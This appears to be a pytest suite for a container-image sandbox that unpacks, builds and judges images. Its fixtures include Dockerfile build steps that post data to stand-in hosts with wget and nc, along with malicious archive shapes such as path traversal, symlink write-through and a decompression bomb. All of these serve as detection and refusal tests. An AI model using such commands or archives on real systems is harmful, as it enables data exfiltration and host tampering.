"""Every kind of image source, with the real tools. Each reference is mapped, or names our registry on loopback."""

import gzip
import os
import shutil
import signal
import subprocess
import sys
import tarfile
import time
from datetime import date

import pytest
from msgspec.structs import replace

from bellglass import run
from bellglass.analysis.criteria import Criteria
from bellglass.analysis.judge import judge
from bellglass.errors import BellglassError
from bellglass.images import registry, tree, unpack
from bellglass.images.bootstrap import distribution_sources
from bellglass.images.prepare import prepare_image, stand_in_for
from bellglass.sandbox.outer.namespaces import host_ids
from bellglass.spec.spec import Spec
from bellglass.spec.waiver import Waiver
from tests.images import busybox_root, oci_layout, serve_registry, tar_bytes


@pytest.fixture(autouse=True)
def cache(tmp_path, monkeypatch):
    monkeypatch.setenv("BELLGLASS_CACHE", str(tmp_path / "cache"))
    return tmp_path / "cache"


@pytest.fixture
def base(tmp_path):
    return busybox_root(tmp_path / "base")


@pytest.fixture
def layout(tmp_path):
    layers = [tar_bytes({"etc/old": b"1", "etc/kept": b"2"}), tar_bytes({"etc/.wh.old": b"", "etc/new": b"3"})]
    return oci_layout(tmp_path / "layout", layers, Env=["A=b=c"], WorkingDir="/srv")


@pytest.fixture
def dockerfile(tmp_path, base):
    def write(text, **more):
        (tmp_path / "app").mkdir(exist_ok=True)
        (tmp_path / "app/Dockerfile").write_text(text)
        return Spec(image=str(tmp_path / "app"), base_images={"*": str(base)}, **more)

    return write


def prepare(source):
    return prepare_image(Spec(image=str(source)))


def test_root_may_change_an_image_and_the_next_run_finds_it_as_it_was(base, tmp_path):
    script = "test ! -e /bin/mine && id -u && echo x > /bin/mine && chown 5:5 /bin/mine && rm /bin/vi"
    for name in ("first", "second"):
        record = run(Spec(image=str(base), user="root", command=("sh", "-c", script)), tmp_path / name)
        assert (record.run.steps[0].exit_code, record.output(record.run.steps[0])) == (0, "0\n")
        assert {change.path: change.change for change in record.run.changes} == {
            "/bin/mine": "created",
            "/bin/vi": "deleted",
        }


def test_the_cache_goes_by_content(base, tmp_path):
    first = prepare(base).root
    moved = base.rename(tmp_path / "moved")
    assert prepare(moved).root == first
    (moved / "bin/new").write_text("x")
    assert (prepare(moved).root / "bin/new").read_text() == "x"
    assert not (first / "bin/new").exists()


def test_a_tar_loses_its_owners_and_devices_and_keeps_its_links(tmp_path):
    members = {
        "./bin/a": b"x",
        "./bin/b": {"type": tarfile.LNKTYPE, "linkname": "./bin/a"},
        "./etc/shadow": {"uid": 7, "gid": 42, "mode": 0},
        "./dev/null": {"type": tarfile.CHRTYPE, "devmajor": 1, "devminor": 3},
    }
    (tmp_path / "root.tgz").write_bytes(gzip.compress(tar_bytes(members)))
    root = prepare(tmp_path / "root.tgz").root
    assert (root / "bin/a").samefile(root / "bin/b")
    assert {(path.lstat().st_uid, path.lstat().st_gid) for path in root.rglob("*")} == {host_ids()}
    assert not (root / "dev/null").exists()


@pytest.mark.parametrize("transport", ["oci", "oci-archive", "docker-archive"])
def test_layers_are_flattened_and_settings_kept(layout, tmp_path, transport):
    subprocess.run(["skopeo", "copy", "-q", f"oci:{layout}", f"{transport}:{tmp_path}/saved"], check=True)
    image = prepare(tmp_path / "saved")
    assert sorted(os.listdir(image.root / "etc")) == ["kept", "new"]
    assert (image.env, image.settings.workdir) == ({"A": "b=c"}, "/srv")


def test_a_layout_of_several_images_needs_a_tag(layout):
    oci_layout(layout, [tar_bytes({"etc/second": b""})], "v2")
    with pytest.raises(BellglassError, match="oci:PATH:TAG"):
        prepare(layout)
    assert os.listdir(prepare(f"oci:{layout}:v2").root / "etc") == ["second"]


def test_a_layout_that_is_named_by_a_link_has_its_full_size(layout, tmp_path):
    (tmp_path / "latest").symlink_to(layout)
    assert tree.disk_usage(tmp_path / "latest") == tree.disk_usage(layout) > 0


def test_a_layer_that_does_not_match_its_digest_is_refused(layout):
    layer = max((layout / "blobs/sha256").iterdir(), key=lambda blob: blob.stat().st_size)
    layer.write_bytes(layer.read_bytes()[:-1] + b"!")
    with pytest.raises(BellglassError, match=r"(?i)digest"):
        prepare(layout)


def test_a_tag_is_followed_pulled_once_and_remembered(layout):
    with serve_registry(layout) as (address, asked):
        first = prepare(f"{address}/team/app")
        assert (first.root / "etc/new").read_text() == "3"
        asked.clear()
        assert prepare(f"{address}/team/app").root == first.root
        assert not [path for path in asked if "/blobs/" in path]
        oci_layout(layout, [tar_bytes({"etc/moved": b""})])
        assert os.listdir(prepare(f"{address}/team/app").root / "etc") == ["moved"]
        with pytest.raises(BellglassError, match=r"Cannot pull .*--base-image"):
            prepare(f"{address}/team/app:missing")
        (layout / "index.json").unlink()
        remembered = prepare(f"{address}/team/app")
    assert os.listdir(remembered.root / "etc") == ["moved"]
    assert "the last pull" in remembered.notes[0]


def test_a_dockerfile_cannot_point_the_host_at_a_private_registry(layout, tmp_path):
    with serve_registry(layout) as (address, asked):
        (tmp_path / "Dockerfile").write_text(f"FROM {address}/app\n")
        with pytest.raises(BellglassError, match="private address"):
            prepare(tmp_path / "Dockerfile")
        assert asked == []
    assert registry.is_private("a.invalid", lambda host: ["8.8.8.8", "10.0.0.1"])
    # A private address in its NAT64 form.
    assert registry.is_private("a.invalid", lambda host: ["64:ff9b::10.0.0.1"])
    assert not registry.is_private("a.invalid", lambda host: ["8.8.8.8"])


@pytest.mark.parametrize(
    ("data", "said"),
    [
        (b"not a tar" * 100, "Cannot unpack"),
        (gzip.compress(tar_bytes({"bin/a": bytes(range(256)) * 999}))[:400], "Cannot unpack"),
        (tar_bytes({}), "is empty"),
        (tar_bytes({"rootfs/bin/sh": b""}), "inside 'rootfs'"),
        (tar_bytes({"../../escaped": b"x"}), "Cannot unpack"),
    ],
    ids=["text", "cut short", "empty", "nested", "climbing"],
)
def test_a_bad_archive_is_refused_and_leaves_nothing(tmp_path, cache, data, said):
    (tmp_path / "bad.tar").write_bytes(data)
    with pytest.raises(BellglassError, match=said):
        prepare(tmp_path / "bad.tar")
    assert [path.suffix for path in (cache / "images").iterdir()] == [".lock"]


def test_an_archive_cannot_write_through_a_link(tmp_path):
    (tmp_path / "host").mkdir()
    (tmp_path / "host").chmod(0o777)
    link = {"type": tarfile.SYMTYPE, "linkname": str(tmp_path / "host")}
    (tmp_path / "bad.tar").write_bytes(tar_bytes({"etc": link, "etc/planted": b"x"}))
    with pytest.raises(BellglassError, match="Cannot unpack"):
        prepare(tmp_path / "bad.tar")
    assert os.listdir(tmp_path / "host") == []


def test_an_archive_that_swells_is_stopped(tmp_path, monkeypatch):
    monkeypatch.setattr(unpack, "LEAST_ROOM", 1 << 20)
    (tmp_path / "bomb.tgz").write_bytes(gzip.compress(tar_bytes({"bin/zeros": bytes(24 << 20)})))
    with pytest.raises(BellglassError, match="grows past"):
        prepare(tmp_path / "bomb.tgz")


def test_a_build_is_sandboxed_judged_and_cached(dockerfile, tmp_path, cache):
    (tmp_path / "host-secret").write_text("x")
    spec = dockerfile(
        f"""
FROM tiny:1 AS first
RUN <<END
test ! -e {tmp_path}/host-secret && mkdir /made && chown 7:7 /made
wget -q -O /dev/null --post-data hello http://drop.invalid/up
END
FROM tiny:1
ENV GREETING=hello
COPY --from=first /made /made
COPY --chown=9:9 note /made/
USER 1000
RUN cp /made/note /made/copy
""",
        command=("sh", "-c", 'cat /made/copy; echo "$GREETING$APT_CONFIG"'),
    )
    (tmp_path / "app/note").write_text("one\n")
    record = run(spec, tmp_path / "out")
    assert record.output(record.run.steps[0]) == "one\nhello\n"
    judgement = judge(record)
    assert judgement.verdict == "findings"
    assert {(found.rule_class, "drop.invalid" in found.resource) for found in judgement.findings} == {("network", True)}

    (tmp_path / "app/not-copied").write_text("changes nothing")
    assert judge(run(spec, tmp_path / "again")).findings == judgement.findings
    assert len(os.listdir(cache / "builds")) == 1


def test_all_that_a_bases_build_showed_reaches_every_run(dockerfile, base, tmp_path, cache):
    hosts = [f"h{number}.invalid" for number in range(40)]
    calls = "; ".join(f"wget -q -O /dev/null http://{host}/" for host in hosts)
    (tmp_path / "lower").mkdir()
    # A body that is packed too often to be searched: a doubt, though no event is lost.
    upload = "echo hi" + " | gzip" * 40 + " > /body; { printf 'POST / HTTP/1.0\\r\\nHost: h0.invalid\\r\\n"
    upload += "Content-Length: %s\\r\\n\\r\\n' $(wc -c < /body); cat /body; } | nc h0.invalid 80"
    (tmp_path / "lower/Dockerfile").write_text(f"FROM tiny\nRUN {calls}; {upload}\n")
    spec = replace(
        dockerfile("FROM lower\n", command=("true",)), base_images={"lower": f"{tmp_path}/lower", "*": str(base)}
    )
    first = judge(run(spec, tmp_path / "first"))
    shutil.rmtree(cache / "builds")
    record = run(spec, tmp_path / "cached")
    assert judge(record) == first

    def left(waived):
        waivers = [Waiver(rule="network", resource=host, reason="needed", expires=date.max) for host in waived]
        return judge(record, Criteria(waivers=waivers, today=date(2030, 1, 1)))

    assert [one.resource for one in left(hosts[:-1]).findings if one.rule_class == "network"] == ["h39.invalid:80"]
    assert left(hosts).verdict == "inconclusive"
    assert all(reason.startswith(f"in the build of {tmp_path}/lower/Dockerfile") for reason in left(hosts).reasons)

    for judgement in cache.glob("images/*/image.json"):
        judgement.unlink()
    assert len(judge(run(spec, tmp_path / "rebuilt")).findings) == len(first.findings)


def test_what_any_build_does_leaves_no_doubt(dockerfile, tmp_path):
    lines = "mkdir -p /root /etc .git; echo x | tee -a /root/.bashrc /etc/profile; echo x > .git/config"
    assert judge(run(dockerfile(f"FROM tiny\nRUN {lines}\n", command=("true",)), tmp_path / "out")).verdict == "clean"


def test_a_failed_build_names_the_step_and_its_record(dockerfile, cache):
    with pytest.raises(BellglassError) as refusal:
        prepare_image(dockerfile("FROM tiny\nRUN echo no such package >&2; exit 7\n"))
    (record,) = (cache / "builds").iterdir()
    assert all(part in str(refusal.value) for part in ("no such package", "exit status 7", str(record)))


def test_a_build_is_held_to_its_time_limit(dockerfile):
    with pytest.raises(BellglassError, match="timed out"):
        prepare_image(dockerfile("FROM tiny\nRUN sleep 600\n"), build_timeout=1)


def test_an_interrupted_build_is_neither_cached_nor_shown_as_the_run(dockerfile, base, cache, tmp_path):
    spec = dockerfile("FROM tiny\nRUN sleep 600\n")
    argv = [sys.executable, "-m", "bellglass", "run", "--image", spec.image, "--base-image", f"*={base}", "--", "true"]
    with subprocess.Popen(argv, cwd=tmp_path, stdout=subprocess.PIPE) as process:
        while process.poll() is None and not list(cache.glob("builds/*/raw/plan.json")):
            time.sleep(0.05)
        process.send_signal(signal.SIGTERM)
        assert (process.communicate()[0], process.returncode) == (b"", 3)
    assert len(list(cache.glob("images/*/"))) == 1


def test_a_dockerfile_cannot_stand_in_for_its_own_base(tmp_path):
    (tmp_path / "Dockerfile").write_text("FROM tiny\n")
    with pytest.raises(BellglassError, match="its own base"):
        prepare_image(Spec(image=str(tmp_path), base_images={"*": str(tmp_path)}))


def test_the_most_exact_mapping_wins():
    mapping = {"*": "any", "python:*": "python", "library/python:3.12": "exact", "alpine": "latest"}
    names = ["python:3.12", f"python:3.12@sha256:{'0' * 64}", "python:3.9", "alpine:latest", "alpine:3", "r.invalid/x"]
    assert [stand_in_for(name, mapping) for name in names] == ["exact", "exact", "python", "latest", "any", "any"]


def test_a_bootstrap_takes_only_the_distribution_from_apt():
    targets = """http://m.invalid/security/ stone-security main
        http://vendor.invalid/ stone main
        http://m.invalid/os/ stone main
        http://m.invalid/os/ stone main
        http://m.invalid/os/ stone non-free
        http://m.invalid/os/ stone-updates main"""
    assert distribution_sources(targets, "stone") == [
        "deb http://m.invalid/os/ stone main",
        "deb http://m.invalid/os/ stone-updates main",
        "deb http://m.invalid/security/ stone-security main",
    ]
